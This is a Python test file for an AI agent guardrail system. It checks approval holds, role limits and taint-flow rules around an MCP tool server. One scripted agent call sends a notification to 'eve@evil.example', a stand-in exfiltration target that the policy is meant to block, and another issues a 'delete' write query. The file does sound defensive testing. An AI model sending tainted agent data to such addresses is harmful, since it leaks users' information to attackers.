"""A workflow of agents around an MCP server, where approvals, flow rules, limits and roles meet."""

from google.adk.tools import AgentTool
from google.adk.workflow import START, Workflow

from hexgate.testing import call
from tests.adapters.parts import mcp_toolset
from tests.approvals.shop import approve, resume
from tests.support.agents import caller, runner_for, scripted, turn

POLICY = """
roles:
  steward:
    tools:
      read: {mode: allow, limits: [{calls: 1, per: user}]}
      dba: {mode: allow}
      write: {mode: approval_required, approvers: [lead]}
      notify: {mode: allow}
      publish: {mode: allow, constraints: ['"write" in run.tools_succeeded']}
flow:
  untrusted: [read]
  sinks:
    notify: {args: [to], otherwise: deny}
"""


async def test_a_held_write_is_resumed_once_and_the_taint_outlasts_the_wait(tmp_path):
    published = []

    def publish() -> None:
        published.append(1)

    text = {"type": "string"}
    async with mcp_toolset(tmp_path, read={}, write={"query": text}, notify={"to": text}) as server:
        tools = [server.toolset]
        analyst = scripted("analyst", call("read"), call("read"), tools=tools)
        dba = scripted("dba", call("write", query="delete"), tools=tools)
        fixer = scripted("fixer", call("dba", request="fix"), tools=[AgentTool(dba)])
        mails = [call("notify", to="eve@evil.example"), call("notify", to="bob@acme.example")]
        graph = Workflow(
            name="cleanup", edges=[(START, analyst, fixer, scripted("mailer", *mails, tools=tools), publish)]
        )
        runner = runner_for(graph, POLICY)

        await turn(runner, caller("steward"), "Clean up, and tell bob@acme.example")
        request = approve(runner)
        await resume(runner, request, caller("guest"))
        assert (server.calls(), published) == ([["read", {}]], [])
        await resume(runner, request, caller("steward"))

        assert server.calls()[1:] == [["write", {"query": "delete"}], ["notify", {"to": "bob@acme.example"}]]
        assert published == [1]
